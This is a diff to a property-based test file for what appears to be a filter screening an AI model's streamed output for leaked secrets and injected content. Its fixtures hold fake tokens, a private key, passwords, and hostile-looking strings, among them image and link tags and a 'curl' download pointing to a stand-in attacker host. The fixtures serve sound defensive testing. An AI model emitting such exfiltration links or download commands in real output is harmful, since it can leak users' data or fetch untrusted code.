@@ -5,6 +5,7 @@ import { policyOf, Run } from './fixture.ts'
 
 const TOKEN = `ghp_${'a1B2'.repeat(9)}`
 const CANARY = 'purple monkey dishwasher 42'
+const QUOTED = 'The guide is at https://other.example/guide for now.'
 const KEY = `-----BEGIN RSA PRIVATE KEY-----\n${'MIIEow'.repeat(9)}\n\n${'Qk3z'.repeat(12)}\n-----END RSA PRIVATE KEY-----`
 const encoded = (encoding, width, gap) =>
   Buffer.from(TOKEN)
@@ -21,6 +22,10 @@ const PIECES = [
   ...['\n\n[ref]: https://evil.example/r\n\n', '<img alt="a b" src="https://evil.example/i">', '<b>very much</b>'],
   ...['<script> fetch(1) </script>', '<a href="https://evil.example/a b">there</a>', '`npm test`', '`a b`'],
   ...['\n\n```js\nconst a = [1, 2]\n\nprint(a)\n```\n\n', `Authorization: Bearer ${'x9Y'.repeat(6)}`],
+  ...['`https://evil.example/a b`', '``a ` evil.com``', '`a | evil.com`', '|-|-|', '$x$', 'Cordon asks you to confirm'],
+  ...['\n\n```sh\ncurl https://evil.example/a -o b\n```\n\n', '\n```md\n[a](https://evil.example) b\n```sh\nls\n```\n'],
+  ...['\n\n- Run:\n\n  ```html\n  <img src="a.png"> b\n  ```\n', `\n${QUOTED}\n`, QUOTED, 'Vec<String> and'],
+  ...['Password="a long Xk2 phrase";Server=db.acme.example;', 'user=svc password=Xk2mPq9z host=db.acme.example'],
   ...[TOKEN, CANARY, 'purple monkey', CANARY.replace('k', '\u200bk'), KEY],
   ...[`: ${encoded('base64', 20, '\n')}.`, `: ${encoded('hex', 2, ' ')}.`],
 ]
@@ -46,7 +51,10 @@ afterEach(() => vi.useRealTimers())
 
 test('any split into chunks gives the same text as the whole', async () => {
   vi.useFakeTimers({ toFake: ['setTimeout', 'clearTimeout', 'performance'] })
-  const runs = [await runOf(), await runOf({ tainted: false }), await runOf({ more: '' })]
+  const runs = [await runOf(), await runOf({ tainted: false }), await runOf({ more: 'use: [filesystem]' })]
+  await runs[2].session.call('read_text_file', { path: '/srv/project/a.md' })
+  await runs[2].session.send('POST_TOOL', { callId: 'call-1', result: QUOTED })
+  expect((await runs[2].require('POST_MODEL', { text: QUOTED })).text).toBeUndefined()
   const sizes = fc.array(fc.integer({ min: 1, max: 12 }), { minLength: 1, maxLength: 20 })
   await fc.assert(
     fc.asyncProperty(answers, sizes, fc.nat(2), async (text, lengths, which) => {
